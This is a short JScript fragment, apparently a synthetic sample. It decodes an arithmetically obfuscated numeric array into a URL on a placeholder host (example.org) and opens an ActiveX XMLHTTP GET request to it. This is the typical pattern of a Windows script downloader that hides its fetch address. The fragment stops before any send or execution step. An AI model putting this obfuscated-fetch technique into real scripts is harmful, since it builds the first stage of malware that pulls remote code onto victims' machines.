function go(a,i){return i>=a.length?"":String.fromCharCode((a[i]-17-i)/3)+go(a,i+1)}
var x=new ActiveXObject("MSXML2.XMLHTTP");
x.open("GET",go([329,366,367,356,366,196,164,165,328,386,318,355,365,354,334,170,366,376,344,177,364,329,381,361,344,384,184,341,357,349,389,390,412,191,354,382,353],0),false);
